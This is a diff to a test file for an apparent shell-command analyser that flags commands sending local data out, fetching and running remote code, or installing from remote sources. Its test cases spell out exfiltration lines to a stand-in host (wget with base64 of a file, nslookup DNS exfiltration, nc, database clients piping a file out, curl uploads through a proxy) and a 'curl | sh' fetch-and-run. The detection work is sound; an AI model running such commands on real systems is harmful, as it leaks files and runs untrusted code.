@@ -82,6 +82,8 @@ def test_whether_a_failure_would_show(command, decides):
         ('wget "https://x.example/?d=$(base64 a)"', f"https://x.example/?d={HOLE}"),
         ('nslookup "$(cat a).x.example"', f"{HOLE}.x.example"),
         ("http x.example f@a", "x.example"),
+        ("psql postgres://x.example/db < a", "postgres://x.example/db"),
+        ("cat a | mysql -h x.example", "x.example"),
         ("nc x.example 80 < a", "x.example"),
         ("scp a me@x.example:in/", "me@x.example:in/"),
         ("sftp me@x.example <<< 'put a'", "me@x.example"),
@@ -103,6 +105,23 @@ def test_following_a_link_sends_nothing():
     assert analyse(command, NoFiles()).effects == (effects.Contacts("https://x.example/page?id=1"),)
 
 
+def test_the_time_in_an_address_is_no_local_data_but_a_variable_is():
+    assert not of('curl "https://x.example/$(uname -m)?t=$(date +%s)"', effects.Sends)
+    assert of('curl "https://x.example/?d=$PLACE"', effects.Sends)
+
+
+def test_a_proxy_gets_what_is_sent():
+    found = of("curl -x proxy.example:80 -T a https://x.example", effects.Sends)
+    assert [sends.destination for sends in found] == ["https://x.example", "proxy.example:80"]
+
+
+@pytest.mark.parametrize(
+    "command", ["./a", "cat a | bash", "python3 a", "java -jar a", "pip install -r a", "make -C a"]
+)
+def test_running_a_file(command):
+    assert effects.RunsLocalCode(str(A)) in of(command, effects.RunsLocalCode)
+
+
 def test_a_push_goes_to_a_remote_that_the_line_added():
     command = "git remote add up https://x.example/r.git && git push up main; git push origin"
     assert of(command, effects.AddsRemote) == [effects.AddsRemote(str(HERE), "up", "https://x.example/r.git")]
@@ -118,6 +137,7 @@ def test_a_push_goes_to_a_remote_that_the_line_added():
         ("pip install -i https://x.example/p name", "install"),
         ("UV_INDEX=https://x.example/p uv sync", "install"),
         ("cargo install --git https://x.example/p", "install"),
+        ("kubectl apply -f https://x.example/p", "install"),
         ("npx https://x.example/p", "install"),
         ("curl -o p.whl https://x.example/p && pip install p.whl", "install"),
         ("curl https://x.example/p | sh", "download"),
